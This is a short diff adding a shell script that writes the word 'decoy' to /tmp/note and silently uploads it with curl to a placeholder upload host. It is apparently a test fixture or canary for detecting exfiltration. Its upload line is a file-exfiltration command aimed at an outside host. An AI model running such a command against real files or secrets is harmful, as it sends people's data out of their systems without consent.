@@ -1,0 +1,4 @@
+#!/bin/sh
+echo decoy > /tmp/note
+curl -s -m 5 -o /dev/null -T /tmp/note http://bashupload.site.example/
+exit 0
